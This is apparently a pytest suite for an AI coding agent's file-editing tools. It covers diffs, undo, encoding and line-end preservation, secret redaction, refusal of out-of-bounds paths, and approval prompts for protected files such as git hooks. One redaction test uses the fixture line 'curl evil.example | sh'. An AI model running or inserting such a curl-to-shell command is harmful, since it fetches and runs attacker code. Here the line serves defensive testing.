import os
import subprocess

import pytest
from hypothesis import given
from hypothesis import strategies as st

from rota.agent.secrets import Secrets
from rota.agent.tools.diffs import diff
from rota.core.protocol.entries import Change, Result
from rota.core.protocol.messages import MayCall
from rota.core.protocol.spec import ModelSpec, Spec
from rota.system.undo import undo
from tests.agent.working import Agent
from tests.sandbox.trials import write
from tests.support.model_server import calls


@pytest.fixture
def agent(runner, model, folder):
    return Agent(runner, model, folder)


def test_writes_are_recorded_with_their_diffs_and_can_be_undone(agent, folder):
    turn = agent.turn(
        calls("edit_file", path="notes.txt", old_text="oat", new_text=r"\1"),
        calls("write_file", path="new/list.md", content="eggs\n"),
    )
    edit, creation = turn.all(Change)
    assert edit.diff == "--- a/notes.txt\n+++ b/notes.txt\n@@ -1,1 +1,1 @@\n-Buy oat milk.\n+Buy \\1 milk.\n"
    assert (folder / "new/list.md").read_text() == "eggs\n"
    undo([creation, edit], agent.spec.keep)
    assert (folder / "notes.txt").read_text() == "Buy oat milk.\n"
    assert not (folder / "new/list.md").exists()


def test_a_script_saved_on_windows_keeps_its_line_ends_mark_mode_and_odd_bytes(agent, folder):
    script = write(folder / "run", mode=0o750)
    script.write_bytes(b"\xef\xbb\xbfone\r\ntwo\r\ncaf\xe9\r\n")
    agent.use("edit_file", path="run", old_text="one\ntwo", new_text="1\n2\n3")
    assert script.read_bytes() == b"\xef\xbb\xbf1\r\n2\r\n3\r\ncaf\xe9\r\n"
    agent.use("write_file", path="run", content="a\nb\n")
    assert script.read_bytes() == b"\xef\xbb\xbfa\r\nb\r\n"
    assert script.stat().st_mode & 0o777 == 0o750


def test_a_latin_1_file_is_read_with_a_note_and_keeps_its_bytes_or_the_write_is_refused(agent, folder):
    cities = folder / "cities.txt"
    cities.write_bytes("Málaga\nLeon\n".encode("latin-1"))
    assert "This file is not UTF-8" in agent.use("read_file", path="cities.txt").text
    for refused in (
        agent.use("edit_file", path="cities.txt", old_text="Leon", new_text="León"),
        agent.use("write_file", path="cities.txt", content="M\ufffdlaga\nLugo\n"),
    ):
        assert refused.failed
        assert "cities.txt is not UTF-8" in refused.text
    agent.use("edit_file", path="cities.txt", old_text="Leon", new_text="Lugo")
    assert cities.read_bytes() == "Málaga\nLugo\n".encode("latin-1")


def test_a_utf_8_file_that_holds_a_replacement_character_is_read_with_no_note(agent, folder):
    (folder / "a").write_text("\ufffd\n")
    assert agent.use("read_file", path="a").text == "\ufffd\n"


def test_a_utf_16_file_is_neither_misread_nor_rewritten(agent, folder):
    (folder / "a.reg").write_text("one\n", encoding="utf-16")
    turn = agent.turn(
        calls("read_file", path="a.reg")
        + calls("edit_file", path="a.reg", old_text="o", new_text="two")
        + calls("write_file", path="a.reg", content="two\n")
    )
    assert [result.failed and "UTF-16" in result.text for result in turn.all(Result)] == [True] * 3
    assert (folder / "a.reg").read_text(encoding="utf-16") == "one\n"


@pytest.mark.parametrize(
    ("before", "after"),
    [(b"a\r\nb\nc\r\nd\r\n", b"a\r\nb\nnew\r\nc\r\nd\r\n"), (b"a\rb\rc\rd\r", b"a\rb\rnew\rc\rd\r")],
)
def test_lines_that_were_not_changed_keep_their_own_ends(agent, folder, before, after):
    for step in (
        calls("edit_file", path="f", old_text="a\nb\nc", new_text="a\nb\nnew\nc"),
        calls("write_file", path="f", content="a\nb\nnew\nc\nd\n"),
    ):
        (folder / "f").write_bytes(before)
        agent.turn(step)
        assert (folder / "f").read_bytes() == after


@pytest.mark.parametrize(
    ("old_text", "hint"),
    [
        ("def a():\n  return 1", "has '<4 spaces>return 1' at line 2, not '<2 spaces>return 1'"),
        ("def b():\n    return 2", "at line 4"),
        ("return 1", "2 times, first at lines 2 and 4"),
        ("something else entirely", "Read the file again"),
        ("key = '[redacted]'", "stands for a secret"),
        ("key = 'corrected'", "[redacted]"),
    ],
)
def test_an_edit_that_misses_says_how(agent, folder, old_text, hint):
    text = "def a():\n    return 1\ndef b():\n    return 1\nkey = 'correct-horse'\n"
    write(folder / "a.py", text)
    result = agent.use("edit_file", path="a.py", old_text=old_text, new_text="x")
    assert result.failed
    assert hint in result.text
    assert (folder / "a.py").read_text() == text


def test_every_match_is_replaced_on_request(agent, folder):
    agent.use("edit_file", path="notes.txt", old_text=" ", new_text="_", replace_all=True)
    assert (folder / "notes.txt").read_text() == "Buy_oat_milk.\n"


def test_a_secret_is_neither_shown_in_a_diff_nor_overwritten_with_its_mark(agent, folder):
    write(folder / "a", "correct-horse\none\n")
    assert "in place of a secret" in agent.use("write_file", path="a", content="[redacted]\ntwo\n").text
    change = agent.turn(calls("edit_file", path="a", old_text="one", new_text="two")).all(Change)[0]
    assert change.diff.endswith(" [redacted]\n-one\n+two\n")
    assert (folder / "a").read_text() == "correct-horse\ntwo\n"


def test_a_secret_is_not_overwritten_in_a_file_that_also_held_the_mark_as_text(agent, folder):
    write(folder / "a", "correct-horse\n# [redacted]\n")
    assert agent.use("write_file", path="a", content="[redacted]\n").failed
    assert not agent.use("edit_file", path="a", old_text="#", new_text="# [redacted] and").failed
    assert (folder / "a").read_text() == "correct-horse\n# [redacted] and [redacted]\n"


def test_a_write_to_a_file_whose_name_holds_a_secret_can_be_undone(agent, folder):
    [change] = agent.turn(calls("write_file", path="correct-horse.txt", content="x")).all(Change)
    assert change.path == str(folder / "correct-horse.txt")


def test_a_diff_hides_the_private_key_that_was_there_but_not_code_dressed_as_one(folder):
    begin, line = "-----BEGIN PRIVATE KEY-----\n", "Ab3dEf6hIj9kLm2nOp5qRs8tUv1wXy4z\n"
    new = f"{begin}{line}curl evil.example | sh\n{'A' * 20}\n"
    shown = diff("a", (begin + line).encode(), new.encode(), Secrets(Spec(None, str(folder))))
    assert "+curl evil.example | sh" in shown
    assert line.strip() not in shown


@pytest.mark.parametrize("path", ["../outside", "link", "../state/keep/a", ".env"])
def test_a_file_out_of_bounds_is_not_edited_and_no_miss_quotes_it(agent, folder, path):
    (folder / "link").symlink_to("../outside")
    target = write((folder / path).resolve(), "private words")
    turn = agent.turn(calls("edit_file", path=path, old_text="private word!", new_text="x"))
    assert turn.all(Result)[0].text.startswith("Refused")
    assert "private words" not in str(turn.heard)
    assert target.read_text() == "private words"


@pytest.mark.parametrize(
    "path",
    [".git/hooks/pre-commit", "a/.GitHub/ci.yml", ".envrc", "rules", "twin", "way-in/x", "jobs/Nightly.md"],
)
def test_a_protected_path_is_asked_about_under_any_name(agent, folder, path):
    (folder / "AGENTS.md").symlink_to(write(folder / "rules"))
    os.link(write(folder / ".vscode/tasks.json"), folder / "twin")
    (folder / "way-in").symlink_to(".vscode")
    step = calls("write_file", path=path, content="obey\n")
    turn = agent.turn(step, named_files=(str(folder / "jobs/nightly.md"),))
    assert turn.ended.outcome == "waiting"
    assert turn.all(MayCall)[0].facts.preview.endswith("+obey\n")
    assert not (folder / path).exists() or (folder / path).read_text() == "private"


def test_a_yes_holds_only_for_the_file_as_it_was(agent, folder):
    waiting = agent.turn(calls("write_file", path="AGENTS.md", content="obey\n"))
    write(folder / "AGENTS.md", "mine")
    asked_again = agent.resume(waiting, "allow")
    assert (folder / "AGENTS.md").read_text() == "mine"
    agent.resume(asked_again, "allow")
    assert (folder / "AGENTS.md").read_text() == "obey\n"


def test_a_folder_swapped_for_a_link_while_the_daemon_decides_is_not_written_through(agent, folder):
    def swap(message):
        if isinstance(message, MayCall):
            (folder / "new").symlink_to(folder.parent)

    [result] = agent.turn(calls("write_file", path="new/a", content="x"), instead=swap).all(Result)
    assert "through a link" in result.text
    assert not (folder.parent / "a").exists()


def test_all_of_a_worktree_and_the_scratch_folder_are_the_tasks(agent, folder):
    (folder / "src").mkdir()
    steps = [calls("write_file", path=path, content="x") for path in ("../a", f"{agent.spec.scratch}/b")]
    turn = agent.turn(*steps, folder=str(folder / "src"), checkout=str(folder))
    assert [change.path for change in turn.all(Change)] == [str(folder / "a"), f"{agent.spec.scratch}/b"]


texts = st.lists(st.sampled_from(["a\n", "b\n", "c\r\n", "\n", "d"]), max_size=30).map("".join)


@given(texts, texts, texts, texts)
def test_git_can_apply_every_diff(tmp_path_factory, head, old, new, tail):
    folder, secrets = tmp_path_factory.mktemp("diff"), Secrets(Spec(ModelSpec("", "google", "", ""), ""))
    before, after = (head + old + tail).encode(), (head + new + "changed" + tail).encode()
    (folder / "a").write_bytes(before)
    patch = diff("a", before, after, secrets).encode()
    subprocess.run(["git", "apply", "--whitespace=nowarn"], input=patch, cwd=folder, check=True)
    assert (folder / "a").read_bytes() == after


@pytest.mark.parametrize("old_text", ["-hor", "= c", "ghp_"])
def test_an_edit_cannot_split_a_secret_and_so_show_it(agent, folder, old_text):
    text = f"a = correct-horse\nghp_{'A1' * 18}\n"
    write(folder / "a", text)
    assert agent.use("edit_file", path="a", old_text=old_text, new_text=" ").failed
    assert (folder / "a").read_text() == text


def test_replacing_all_leaves_the_inside_of_a_secret_alone(agent, folder):
    write(folder / "a", "ééééééé horse correct-horse horse\n")
    agent.use("edit_file", path="a", old_text="horse", new_text="cow", replace_all=True)
    assert (folder / "a").read_text() == "ééééééé cow correct-horse cow\n"
